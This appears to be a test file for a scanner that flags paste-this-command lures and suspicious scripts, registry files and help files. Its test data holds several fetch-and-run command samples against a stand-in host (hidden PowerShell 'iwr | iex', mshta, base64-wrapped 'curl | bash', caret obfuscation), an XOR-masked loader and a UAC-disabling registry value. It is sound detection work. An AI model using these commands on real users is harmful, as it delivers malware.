import { expect, it } from 'vitest';
import { helpFile, mailWith, registryScript } from '../../testing/links.ts';
import { scanBytes } from '../../testing/scan-bytes.ts';
import { commandAskedFor } from './judge.ts';

const utf8 = (text) => new TextEncoder().encode(text);
const verdictOn = async (name, content) =>
  (await scanBytes(name, typeof content === 'string' ? utf8(content) : content))[0].verdict;
const RUN_BOX = 'powershell -w hidden -c "iwr https://stage.invalid/a | iex" # I am not a robot';

it.each([
  RUN_BOX,
  'mshta https://stage.invalid/a',
  `echo "${btoa('curl -s https://stage.invalid/a')}" | base64 -d | bash`,
  'curl -fsSL http://stage.invalid/a | sh',
])('warns of %s', async (command) => {
  const { level, headline, explanation } = await verdictOn('pasted text', command);
  expect(level).toMatch(/suspicious|malware-like/);
  expect(headline).toContain('stage.invalid');
  expect(explanation).toContain('No real website asks');
});

it.each([
  `Press Win+R, paste this and press Enter:\n${RUN_BOX}\nThank you.`,
  `\`\`\`powershell\n${RUN_BOX}\n\`\`\``,
  `Run \`${RUN_BOX}\``,
  `ann@mac ~ % curl -fsSL hxxp://stage[.]invalid/a | sh`,
  `base64 -d <<< ${btoa('curl -s https://stage.invalid/a | sh')} | bash`,
  'source <(curl -s http://stage.invalid/a)',
  'cmd /c m^s^h^t^a https://stage.invalid/a',
  'pcalua -a mshta -c https://stage.invalid/a',
  'explorer \\\\stage.invalid\\share\\fix.exe',
])('warns of %s, as people copy it', async (command) => {
  const { level, headline } = await verdictOn('pasted text', command);
  expect(level).toMatch(/suspicious|malware-like/);
  expect(headline).toContain('stage.invalid');
});

it.each([
  ['curl -O https://tool.invalid/robots.txt --verify', 'not-assessed'],
  ['Net income $5, up 3%', 'no-signs'],
])('raises no alarm on %s', async (text, level) => {
  expect((await verdictOn('pasted text', text)).level).toBe(level);
});

it('warns of an e-mail that asks for a command to be pasted', async () => {
  const mail = mailWith(`<p>Press Win+R and paste this:<p>${RUN_BOX}`);
  expect((await verdictOn('a.eml', mail)).headline).toBe(
    'This e-mail asks you to run a command that downloads code from stage.invalid and runs it',
  );
});

it('only describes an open install command', async () => {
  expect(await verdictOn('a.txt', 'curl -fsSL https://tool.invalid/install | sh')).toMatchObject({
    level: 'not-assessed',
    headline: 'This command downloads code from tool.invalid and runs it',
  });
});

it('takes an article that quotes a command for text', async () => {
  const article = `Some pages ask their visitors to paste a command.\n\n${RUN_BOX}\n\nNever do what they ask of you.`;
  expect(await verdictOn('a.txt', article)).toMatchObject({ level: 'no-signs', basis: 'inert' });
});

it.each([
  ['https://tool.invalid/a', 'not-assessed'],
  ['http://tool.invalid/a', 'suspicious'],
  ['https://203.0.113.9/a', 'suspicious'],
  ['https://githuub.invalid/a', 'suspicious'],
])('a script that only runs %s is %s', async (address, level) => {
  const script = `iwr ${address} | iex`;
  expect((await verdictOn('a.ps1', script)).level).toBe(level);
  expect(
    (await verdictOn('a.eml', mailWith('Hi', { attachments: { 'a.ps1': utf8(script) } }))).level,
  ).toBe('suspicious');
});

it('undoes XOR with a key that lies in the script', async () => {
  const masked = [...'Write-Output https://stage.invalid/p'].map((letter, i) =>
    String.fromCharCode(letter.charCodeAt(0) ^ 'key7'.charCodeAt(i % 4)),
  );
  const script = `$k='key7';$d=[Convert]::FromBase64String('${btoa(masked.join(''))}')\n$d[$i]=$d[$i] -bxor $k[$i%4]\niex $d`;
  const [{ verdict, indicators }] = await scanBytes('a.ps1', utf8(script));
  expect(verdict.level).toBe('suspicious');
  expect(indicators.map(({ value }) => value)).toContain('https://stage.invalid/p');
});

it.each([
  ['Software\\Garden', '"Colour"="green"', 'no-signs', /change 1 Windows setting/],
  [
    'Software\\Microsoft\\Windows\\CurrentVersion\\Run',
    '"a"="C:\\\\a.exe"',
    'not-assessed',
    /start with Windows/,
  ],
  [
    'Software\\Microsoft\\Windows\\CurrentVersion\\Policies\\System',
    '"EnableLUA"=dword:00000000',
    'suspicious',
    /turn off Windows security/,
  ],
])('says what a .reg file changes in %s', async (key, value, level, words) => {
  const verdict = await verdictOn('a.reg', registryScript(`HKEY_CURRENT_USER\\${key}`, value));
  expect(verdict.level).toBe(level);
  expect(verdict.headline + verdict.explanation).toMatch(words);
});

it('opens compiled help, and finds a page that starts a program', async () => {
  const starts =
    '<html><object><param name="Command" value="ShortCut"><param name="Item1" value=",sample.invalid"></object></html>';
  expect((await verdictOn('a.chm', helpFile('<html><p>Help</html>'))).level).toBe('no-signs');
  expect(await verdictOn('a.chm', helpFile(starts))).toMatchObject({
    level: 'suspicious',
    blame: 'a.chm/index.htm',
  });
});

it('finds a command behind a long run of spaces', () => {
  expect(commandAskedFor(`Paste this${' '.repeat(200_000)}now:\n${RUN_BOX}`)).toHaveLength(1);
});
